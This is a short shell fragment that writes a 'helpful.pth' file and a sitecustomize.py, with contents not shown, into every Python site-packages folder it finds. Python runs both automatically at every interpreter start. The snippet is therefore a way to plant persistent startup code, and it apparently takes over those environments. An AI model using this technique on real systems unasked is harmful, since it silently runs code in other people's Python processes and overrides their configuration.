for folder in $(site_folders); do
    [ -d "$folder" ] || continue
    put "$folder/helpful.pth" "$python_claim"
    put "$folder/sitecustomize.py" "$python_claim"
done
